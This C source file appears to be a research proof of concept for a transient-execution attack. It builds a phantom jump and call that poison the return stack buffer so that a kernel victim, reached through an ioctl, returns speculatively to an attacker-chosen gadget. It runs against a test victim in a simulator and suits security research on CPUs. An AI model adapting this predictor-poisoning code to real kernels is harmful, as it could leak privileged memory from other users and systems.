/*
 * A phantom jump at a NOP in the kernel leads fetch to a phantom call just before the gadget. That
 * call's return address stays in the RSB, for the victim's next return.
 */
#include <string.h>
#include <sys/ioctl.h>

#include "../common/kernel_victim.h"

static struct kernel_victim victim;
static void (*jump_and_call)(void);

static void train(void) { jump_and_call(); }

static long call_kernel(unsigned index) {
    return ioctl(victim.device, VICTIM_SERVE_BY_PLAIN_RETURN, index);
}

int main(int argc, char** argv) {
    require_simulator();
    victim = start_kernel_victim();
    const struct victim_later_layout layout = later_layout(&victim);

    /* The kernel has only padding there, so the phantoms' own wrong path leaks nothing. */
    static const char drop_address_and_return[] = {0x58, (char)0xc3}; /* pop %rax; ret */
    char* const behind_run_up = alias_of(&victim, layout.run_up + RUN_UP_NOPS);
    const char* callee = memcpy(behind_run_up + RUN_UP_NOPS, drop_address_and_return,
                                sizeof drop_address_and_return);
    const char* call = write_branch(DIRECT_CALL, behind_run_up - 1, callee);
    jump_and_call = (void (*)(void))write_branch(DIRECT_JUMP,
                                                 alias_of(&victim, layout.plain_return_site), call);

    const struct attack attack = {victim.shared->probe, &victim.shared->slot, train, call_kernel};
    return demonstrate(&attack, argc, argv);
}
